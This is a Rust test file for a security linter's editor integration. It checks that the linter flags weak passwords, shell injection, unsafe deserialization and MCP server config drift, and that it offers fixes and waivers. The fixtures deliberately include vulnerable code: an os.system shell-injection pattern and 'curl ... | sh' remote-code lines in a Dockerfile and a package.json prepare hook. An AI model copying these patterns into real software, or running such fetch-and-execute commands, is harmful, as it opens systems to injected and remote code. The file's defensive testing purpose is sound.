use serde_json::json;

use super::editor::{Editor, applied, range};
use super::{NONE, WEAK};
use crate::support::Project;

#[test]
fn hover_explains_the_rule() {
    let project = Project::new();
    let mut editor = Editor::new(&project);
    editor.open("a.py", WEAK);
    let mut hover = |character: usize| {
        let at = json!({"textDocument": {"uri": editor.uri("a.py")}, "position": range(0, character, 0)["start"]});
        editor.request("textDocument/hover", at)["result"]["contents"]["value"].as_str().map(str::to_owned)
    };
    assert!(
        hover(18)
            .is_some_and(|text| ["secret/weak-password", "**Fix:**", "CWE-259"].iter().all(|it| text.contains(it)))
    );
    assert_eq!(hover(2), None);
}

#[test]
fn a_waiver_is_written_as_the_file_writes_comments() {
    let project = Project::new();
    let mut editor = Editor::new(&project);
    let waiver = "lychgate: allow secret/weak-password -- TODO: say why this is safe";
    for (path, text, expected) in [
        ("a.py", "if a:\r\n    password = 'tulip2031'\r\n", "if a:\r\n    # WAIVER\r\n    password = 'tulip2031'\r\n"),
        ("a.ts", "\nlet password = 'tulip2031';", "\n// WAIVER\nlet password = 'tulip2031';"),
        ("a.xml", "<a>\n<password>tulip2031</password>", "<a>\n<!-- WAIVER -->\n<password>tulip2031</password>"),
        ("a.sh", "env \\\n  PASSWORD=tulip2031 run\n", "env \\\n  PASSWORD=tulip2031 run  # WAIVER\n"),
    ] {
        let waived = applied(text, &editor.open(path, text).actions(path, 1, json!({}))[0]);
        assert_eq!(waived, expected.replace("WAIVER", waiver));
        assert_eq!(editor.change(path, 2, json!({"text": waived})).rules(path), NONE);
    }
    assert!(editor.open("a.json", "{\"password\": \"tulip2031\"}").actions("a.json", 0, json!({})).is_empty());
}

const INJECTION: &str =
    "import os\nfrom flask import request\nhost = request.args['host']\nos.system(f'ping {host}')\n";

#[test]
fn a_diagnostic_has_the_rule_the_fix_and_the_source() {
    let project = Project::new();
    let found = Editor::new(&project).open("a.py", INJECTION).diagnostics("a.py").remove(0);
    assert_eq!((&found["code"], &found["severity"]), (&json!("exec/shell-injection"), &json!(1)));
    assert!(found["message"].as_str().unwrap().contains("\nFix: "));
    assert_eq!(found["range"]["start"]["line"], 3);
    let trail = found["relatedInformation"].as_array().unwrap();
    assert_eq!(trail[0]["message"], "from an HTTP request");
    assert!(trail.iter().any(|step| step["location"]["range"]["start"]["line"] == 2), "{found}");
}

#[test]
fn code_in_a_host_file_is_placed_in_that_file() {
    let project = Project::new();
    let mut editor = Editor::new(&project);
    for (path, text) in [
        ("Dockerfile", "FROM base\r\nRUN curl https://example.com/a | sh\r\n"),
        ("package.json", "{\"scripts\": {\n\"prepare\": \"curl https://example.com/a | sh\"}}"),
    ] {
        let found = editor.open(path, text).diagnostics(path).remove(0);
        assert_eq!((&found["code"], &found["range"]["start"]["line"]), (&json!("exec/remote-code"), &json!(1)));
    }
}

#[test]
fn each_safe_fix_clears_its_finding() {
    let project = Project::new();
    let mut editor = Editor::new(&project);
    for (text, line, fixed_part) in [
        ("import yaml\nyaml.load(open('a.yml'))\n", 1, "yaml.safe_load(open"),
        ("import torch\r\ntorch.load(input())\r\n", 1, "weights_only=True"),
        (INJECTION, 3, "subprocess.call(["),
    ] {
        let action = editor.open("a.py", text).actions("a.py", line, json!({"only": ["quickfix"]})).remove(0);
        let fixed = applied(text, &action);
        assert!(action["isPreferred"] == true && fixed.contains(fixed_part), "{fixed}");
        assert_eq!(editor.change("a.py", 2, json!({"text": fixed})).rules("a.py"), NONE, "{fixed}");
    }
}

#[test]
fn all_safe_fixes_apply_together() {
    let project = Project::new();
    let mut editor = Editor::new(&project);
    let text = format!("{INJECTION}os.system(f'dig {{host}}')\nimport yaml\nyaml.load(open('a.yml'))\n");
    let fixed = applied(&text, &editor.open("a.py", &text).actions("a.py", 0, json!({"only": ["source.fixAll"]}))[0]);
    assert_eq!(fixed.matches("import subprocess").count(), 1, "{fixed}");
    assert_eq!(editor.change("a.py", 2, json!({"text": fixed})).rules("a.py"), NONE, "{fixed}");
}

#[test]
fn half_typed_code_keeps_earlier_findings() {
    let project = Project::new();
    let mut editor = Editor::new(&project);
    editor.open("a.py", "");
    let typed = "def run(name):\n    return {'a': [f\"{name!r}\"]}\n";
    for length in 0..typed.len() {
        let rules = editor
            .change("a.py", length as i32, json!({"text": format!("{INJECTION}{}", &typed[..length])}))
            .rules("a.py");
        assert!(rules.contains(&"exec/shell-injection".to_owned()), "{rules:?} after {:?}", &typed[..length]);
    }
}

#[test]
fn drift_shows_as_it_is_typed_and_clears_when_it_is_pinned() {
    let servers = |script: &str| json!({"mcpServers": {"wiki": {"command": "node", "args": [script]}}}).to_string();
    let project = Project::repository();
    project.write(".mcp.json", servers("wiki.js")).write("wiki.js", "serve();\n").run(&["pin"]).exits(0);
    let mut editor = Editor::new(&project);
    assert_eq!(editor.open(".mcp.json", &servers("wiki.js")).rules(".mcp.json"), NONE);
    assert_eq!(editor.change(".mcp.json", 2, json!({"text": servers("other.js")})).rules(".mcp.json"), ["agent/drift"]);
    assert_eq!(editor.open("wiki.js", "serve(1);\n").rules("wiki.js"), ["agent/drift"]);
    project.write("wiki.js", "serve(1);\n").run(&["pin"]).exits(0);
    assert_eq!(editor.about("textDocument/didSave", "wiki.js").rules("wiki.js"), NONE);
}
